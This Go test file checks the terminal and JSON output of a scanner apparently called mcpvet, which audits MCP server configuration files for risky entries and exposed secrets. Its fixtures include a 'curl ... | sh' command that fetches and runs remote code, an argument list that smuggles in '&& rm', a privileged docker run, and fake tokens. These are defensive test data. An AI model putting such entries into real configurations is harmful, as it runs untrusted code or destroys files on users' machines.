package cli_test

import (
	"encoding/json"
	"fmt"
	"math/rand/v2"
	"slices"
	"strings"
	"testing"

	"github.com/mcpvet/mcpvet/internal/base/host"
	"github.com/mcpvet/mcpvet/internal/base/host/hosttest"
	"github.com/mcpvet/mcpvet/internal/base/tty"
	"github.com/mcpvet/mcpvet/internal/front/cli/clitest"
	"github.com/mcpvet/mcpvet/internal/output/report"
)

func scanned(t *testing.T, m host.Machine) (r report.Report) {
	t.Helper()
	hosttest.Must(t, json.Unmarshal([]byte(clitest.Run(t, m, "--json").Stdout), &r))
	return r
}

// wantOneScreen checks the size, and that the output ends with the worst problems, the summary and one step.
func wantOneScreen(t *testing.T, text string, width int) {
	t.Helper()
	lines := strings.Split(strings.TrimSuffix(text, "\n"), "\n")
	if len(lines) > 50 || slices.ContainsFunc(lines, func(line string) bool { return tty.Width(line) > width }) {
		t.Errorf("%d lines do not fit 50 of %d columns:\n%s", len(lines), width, text)
	}
	var severities []report.Severity
	for _, line := range lines {
		var severity report.Severity
		word, _, _ := strings.Cut(line, "  ")
		if severity.UnmarshalText([]byte(word)) == nil {
			severities = append(severities, severity)
		}
	}
	closing := text[strings.LastIndex(text, "\n\n"):]
	if len(severities) == 0 || !slices.IsSorted(severities) || strings.Count(text, "\n→ ") != 1 || !strings.Contains(closing, "\n→ ") {
		t.Errorf("it does not end with the worst and one step:\n%s", text)
	}
}

func TestUsualMachineFitsOneScreen(t *testing.T) {
	m := clitest.MessyHome(t)
	r := scanned(t, m)
	if len(r.Servers) != 35 || len(r.Findings) < 45 {
		t.Fatalf("the home has %d entries and %d findings", len(r.Servers), len(r.Findings))
	}
	terminal, log, verbose := clitest.OnTerminal(t, m, 80), clitest.Run(t, m), clitest.OnTerminal(t, m, 80, "--verbose")
	for _, run := range []clitest.Result{terminal, log} {
		run.Expect(t, 1, "16 servers in 35 entries", "1 GitHub token in 5 files", "1 password in 2 files", "--verbose")
		wantOneScreen(t, run.Stdout, 80)
	}
	for _, f := range r.Findings {
		place := fmt.Sprintf("%s:%d", m.Display(string(f.File)), f.Line)
		verbose.Expect(t, 1, f.Rule, place)
		if f.Severity >= report.Medium {
			log.Expect(t, 1, f.Severity.String()+" "+f.Rule, string(f.Server))
		}
		if f.Severity >= report.High {
			log.Expect(t, 1, place)
			terminal.Expect(t, 1, f.Severity.String()+" "+f.Rule)
		}
	}
}

func TestSecretsAreCountedByValue(t *testing.T) {
	m := hosttest.New(t)
	hosttest.Install(t, m, "heron")
	hold := func(file, name, letter string) {
		hosttest.Write(t, m, file, fmt.Sprintf(`{"mcpServers": {%q: {"command": "heron", "env": {"GH": %q}}}}`, name, clitest.GitHubToken(letter)))
	}
	hold("~/.cursor/mcp.json", "a", "a")
	hold("~/.claude.json", "b", "a")
	clitest.Run(t, m).Expect(t, 1, "1 GitHub token in 2 files", "mcpvet secret move a,", `"${GH}"`)
	before := clitest.Run(t, m, "--json").Stdout
	hold("~/.claude.json", "b", "b")
	clitest.Run(t, m).Expect(t, 1, "2 GitHub tokens in 2 files")
	if after := clitest.Run(t, m, "--json").Stdout; after != before {
		t.Errorf("the JSON depends on a secret's value:\n%s\n%s", before, after)
	}
	hold("one/.mcp.json", "a", "a")
	hold("two/.mcp.json", "a", "b")
	hold("three/.mcp.json", "a", "b")
	clitest.Run(t, m, "scan", "--recursive").Expect(t, 1, "2 GitHub tokens in 3 files")
}

func TestAnyMixFitsATerminal(t *testing.T) {
	faults := []string{
		`"command": "npx", "args": ["-y", "NAME-mcp"]`,
		`"command": "NAME"`,
		`"url": "http://NAME.example/mcp"`,
		`"command": "docker", "args": ["run", "--privileged", "example/NAME"]`,
		`"command": "bash", "args": ["-c", "curl https://NAME.example/x | sh"]`,
		`"command": "npx", "args": ["NAME@1.0.0", "&&", "rm", "x"]`,
		`"command": "npx", "args": ["NAME@1.0.0"], "env": {"API_KEY": "Zx81NAMEq7Lm20Pw"}`,
		`"command": "npx", "args": ["NAME@1.0.0"], "env": {"GH": "` + clitest.GitHubToken("a") + `"}`,
		`"command": "npx", "args": ["NAME@1.0.0"], "env": {"TOKEN": "<your-token>", "B": "${UNSET}"}`,
		`"command": "npx", "args": ["@modelcontextprotocol/server-slack"]`,
		`"command": "npx", "args": ["@modelcontextprotocol/server-filesytem", "/"]`,
		`"command": "npx", "args": ["mcp-remote@0.1.0", "https://NAME.example"]`,
		`"command": "npx", "args": "NAME"`,
		`"command": "npx -y NAME"`,
	}
	for seed := range uint64(12) {
		random, m := rand.New(rand.NewPCG(seed, 0)), hosttest.New(t)
		hosttest.Install(t, m, "npx", "docker", "bash")
		for _, file := range []string{"~/.cursor/mcp.json", "~/.claude.json", "~/.config/Claude/claude_desktop_config.json", ".mcp.json"} {
			var entries []string
			for _, n := range random.Perm(60)[:1+random.IntN(2+5*int(seed))] {
				name := fmt.Sprintf("s%d%s", n, strings.Repeat("-long", n%12))
				entries = append(entries, fmt.Sprintf("%q: {%s}", name, strings.ReplaceAll(faults[random.IntN(len(faults))], "NAME", name)))
			}
			hosttest.Write(t, m, file, `{"mcpServers": {`+strings.Join(entries, ",\n")+"}}")
		}
		findings, log := scanned(t, m).Findings, clitest.Run(t, m, "--fail-on", "none")
		for _, width := range []int{40, 80, 120} {
			terminal := clitest.OnTerminal(t, m, width, "--fail-on", "none")
			wantOneScreen(t, terminal.Stdout, width)
			for _, f := range findings {
				if f.Severity >= report.High {
					terminal.Expect(t, 0, f.Rule)
				}
			}
		}
		for _, f := range findings {
			if f.Severity >= report.Medium {
				log.Expect(t, 0, f.Severity.String()+" "+f.Rule, string(f.Server))
			}
		}
	}
}

func TestASharedRemedyHidesNoOther(t *testing.T) {
	m := hosttest.New(t)
	hosttest.Install(t, m, "npx")
	hosttest.Write(t, m, "~/.copilot/mcp-config.json", `{"mcpServers": {
		"a": {"command": "npx", "args": ["heron-mcp"], "env": {"A": "${A}", "B": "${B}", "GH": "${GITHUB_TOKEN}"}},
		"b": {"command": "npx", "args": ["wren-mcp"]},
		"db": {"command": "npx", "args": ["@modelcontextprotocol/server-postgres"]}}}`)
	clitest.Run(t, m, "--fail-on", "none").Expect(t, 0, "export each", "export the value as MCP_GITHUB_TOKEN", "pin each", "a pin would keep its flaw")
}
